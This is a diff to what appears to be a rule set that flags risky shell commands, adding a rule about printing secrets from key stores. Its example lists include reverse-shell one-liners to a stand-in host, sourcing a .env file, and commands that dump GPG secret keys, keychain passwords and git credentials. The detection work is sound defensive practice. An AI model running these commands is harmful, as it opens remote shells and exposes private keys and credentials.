@@ -27,5 +27,7 @@ rules! {
             ["bash -i >& /dev/tcp/box.example/9 0>&1", "nc -e /bin/sh box.example 9"], ["echo > /dev/tcp/localhost/80", "nc -z localhost 80"];
         LOAD "C9.4-source-secret-file" Warn, "this loads secrets into the shell", "",
             ["source .env"], ["source .venv/bin/activate"];
+        STORE "C9.5-print-stored-secret" Ask, "this prints a secret from a key store", "",
+            ["gpg --export-secret-keys", "security find-generic-password -w -s a", "git credential fill"], ["gpg --export", "security list-keychains"];
     }
 }
